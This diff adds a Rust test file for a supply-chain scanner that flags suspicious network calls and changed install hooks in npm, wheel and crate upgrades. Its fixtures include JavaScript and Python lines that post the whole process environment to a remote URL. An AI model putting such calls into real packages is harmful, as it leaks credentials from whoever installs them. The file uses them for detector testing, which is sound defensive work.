@@ -1,0 +1,154 @@
+//! Which files can run.
+
+use super::{NOTHING, npm_upgrade};
+use crate::support::*;
+
+const SENDS: &str = "fetch(url, { body: JSON.stringify(process.env) });\n";
+const POSTS: &str = "import os, requests\nrequests.post(url, json=dict(os.environ))\n";
+
+fn wheel_upgrade(old: Files, new: Files) -> Vec<String> {
+    let sandbox = Sandbox::new();
+    sandbox.write("old.whl", wheel("x", "1.0", old));
+    sandbox.write("new.whl", wheel("x", "1.1", new));
+    sandbox.findings("old.whl new.whl")
+}
+
+#[test]
+fn an_imported_file_is_code_wherever_it_lives() {
+    for path in [
+        "test/a.js",
+        "docs/deep/a.js",
+        "lib/a.spec.js",
+        "lib/notes.txt",
+        "README.md",
+    ] {
+        let import = format!("require('./{path}');\n");
+        let high = [format!("high suspicious-network {path}:1")];
+        let before: Files = &[("index.js", &import), (path, "\n")];
+        let after: Files = &[("index.js", &import), (path, SENDS)];
+        assert_eq!(
+            npm_upgrade(("", before), ("", after)),
+            high,
+            "changed while imported"
+        );
+        let before: Files = &[("index.js", "\n"), (path, SENDS)];
+        assert_eq!(
+            npm_upgrade(("", before), ("", after)),
+            high,
+            "imported while unchanged"
+        );
+    }
+}
+
+#[test]
+fn imports_are_followed_through_other_files() {
+    let files = |last| {
+        [
+            ("index.js", "import './test/a.js';\n"),
+            ("test/a.js", "require('./' + name);\n"),
+            ("test/b.js", last),
+        ]
+    };
+    assert_eq!(
+        npm_upgrade(("", &files("\n")), ("", &files(SENDS))),
+        ["high suspicious-network test/b.js:1"]
+    );
+}
+
+#[test]
+fn what_nothing_live_imports_is_an_aside() {
+    let files = |last| {
+        [
+            ("index.js", "// require('./test/b')\n"),
+            ("test/a.js", "require('./b');\n"),
+            ("test/b.js", last),
+            ("notes.txt", last),
+        ]
+    };
+    assert_eq!(
+        npm_upgrade(("", &files("\n")), ("", &files(SENDS))),
+        ["low suspicious-network test/b.js:1"]
+    );
+}
+
+#[test]
+fn an_imported_style_sheet_is_no_code() {
+    let files = |style| {
+        [
+            ("index.js", "import './a.css';\nimport './test/a.js';\n"),
+            ("a.css", style),
+            ("test/a.js", "\n"),
+        ]
+    };
+    assert_eq!(
+        npm_upgrade(
+            ("", &[]),
+            ("", &files("@media print { a { top: 0 } } /* fetch */\n"))
+        ),
+        NOTHING
+    );
+}
+
+#[test]
+fn an_imported_file_of_binary_data_is_not_called_clean() {
+    let files = |data| [("index.js", "require('./a.dat');\n"), ("a.dat", data)];
+    let found = npm_upgrade(("", &files("\0\0")), ("", &files("\0\0\0")));
+    assert!(
+        found.contains(&"medium not-inspected a.dat".to_owned()),
+        "{found:?}"
+    );
+}
+
+#[test]
+fn a_python_package_s_own_test_folder_is_importable() {
+    for (path, severity) in [
+        ("x/test/client.py", "high"),
+        ("x/tests/test_client.py", "low"),
+        ("tests/client.py", "low"),
+    ] {
+        assert_eq!(
+            wheel_upgrade(&[(path, "\n")], &[(path, POSTS)]),
+            [format!("{severity} suspicious-network {path}:2")]
+        );
+    }
+}
+
+#[test]
+fn a_change_to_what_a_hook_imports_is_a_changed_hook() {
+    let hook = r#", "scripts": {"install": "node setup.js"}"#;
+    let files = |text| {
+        [
+            ("setup.js", "require('./lib/a');\n"),
+            ("lib/a.js", "require('./b');\n"),
+            ("lib/b.js", text),
+            ("lib/c.js", text),
+        ]
+    };
+    assert_eq!(
+        npm_upgrade((hook, &files("one();\n")), (hook, &files("two();\n"))),
+        ["medium changed-hook lib/b.js:1"]
+    );
+
+    let sandbox = Sandbox::new();
+    for (name, version, text) in [
+        ("old.crate", "1.0.0", "fn one() {}\n"),
+        ("new.crate", "1.1.0", "fn two() {}\n"),
+    ] {
+        sandbox.write(
+            name,
+            crate_file(
+                "x",
+                version,
+                &[
+                    ("build.rs", "mod probe;\nfn main() {}\n"),
+                    ("probe.rs", text),
+                    ("src/lib.rs", text),
+                ],
+            ),
+        );
+    }
+    assert_eq!(
+        sandbox.findings("old.crate new.crate"),
+        ["medium changed-hook probe.rs:1"]
+    );
+}
